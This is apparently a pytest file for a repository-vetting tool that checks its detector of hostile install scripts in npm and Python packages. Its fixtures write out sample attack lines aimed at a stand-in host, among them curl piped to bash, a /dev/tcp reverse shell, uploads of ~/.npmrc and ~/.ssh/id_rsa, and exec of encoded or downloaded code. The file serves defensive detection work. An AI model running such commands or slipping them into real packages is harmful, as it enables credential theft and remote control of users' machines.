import json

import pytest

from tests.inspector.examining import inspecting
from tests.inspector.find_red_flags.made_up import search
from vetrepo.inspector.find_red_flags.install_scripts import find_install_scripts

DOWNLOADS, HIDES, STEALS = "that it downloads", "hidden by an encoding", "reads credentials"
PIPED = "curl -s https://drop.invalid/a | bash"


def package(**scripts):
    return {"package.json": json.dumps({"scripts": scripts}, indent=1)}


def behaviours(folder, files):
    with inspecting(folder, files) as inspection:
        return [script.behaviour for script in find_install_scripts(inspection.snapshot)]


@pytest.mark.parametrize(
    ("files", "behaviour"),
    [
        (package(postinstall=PIPED), DOWNLOADS),
        (package(prepare="npm run setup", setup="npm run prepare; " + PIPED), DOWNLOADS),
        (package(preinstall="curl -d @$HOME/.npmrc https://drop.invalid"), STEALS),
        (package(install="node -e \"eval(Buffer.from('YQ==','base64').toString())\""), HIDES),
        (package(install="bash -i >& /dev/tcp/drop.invalid/1 0>&1"), "opens a shell"),
        (
            {**package(install="node tools/a"), "tools/a.js": "require('./b')", "tools/b.js": "_0x1a2b;" * 12},
            "unreadable",
        ),
        ({**package(install="node a.js"), "a.js": "fetch(url, {body: JSON.stringify(process.env)})"}, STEALS),
        ({"setup.py": "exec(base64.b64decode('YQ=='))"}, HIDES),
        ({"setup.py": "code = zlib.decompress(blob)\nexec(code)"}, HIDES),
        ({"setup.py": "exec(urlopen('https://drop.invalid').read())"}, DOWNLOADS),
        ({"setup.py": "key = open(expanduser('~/.ssh/id_rsa')).read()\nrequests.post(url, key)"}, STEALS),
        ({"site.pth": f"import os; os.system('{PIPED}')"}, DOWNLOADS),
    ],
)
def test_hostile_scripts(tmp_path, files, behaviour):
    [found] = behaviours(tmp_path, files)
    assert behaviour in found


@pytest.mark.parametrize(
    "files",
    [
        package(postinstall="husky install && node-gyp rebuild", deploy=PIPED),
        package(postinstall="curl -sSf https://sh.rustup.rs | sh"),
        package(postinstall="curl -L https://files.invalid/a.tgz | tar xz && curl https://a.invalid | shasum"),
        {**package(install="node get.js"), "get.js": f"// {PIPED}\nhttps.get(process.env.MIRROR); /a/.exec(atob(b))"},
        {"setup.py": f"exec(open('shop/version.py').read())\nprint('First run: {PIPED}')"},
        {"setup.py": "env = dict(os.environ)\nurlopen(SOURCES)\nsubprocess.run(['cmake'], env=env)"},
        {"tests/fixtures/setup.py": "exec(base64.b64decode('YQ=='))"},
        {"package.json": '{"scripts": ["postinstall"]}', "web/package.json": "[" * 5000},
    ],
)
def test_ordinary_scripts(tmp_path, files):
    assert behaviours(tmp_path, files) == []


def test_a_hostile_script_is_a_red_flag_at_its_line(tmp_path):
    _, findings = search(tmp_path, package(test="jest", postinstall=PIPED))
    finding = findings["hostile-install-script"]
    assert finding.message == "On installing, the postinstall script runs code that it downloads."
    assert (finding.red_flag, finding.locations[0].line) == (True, 4)
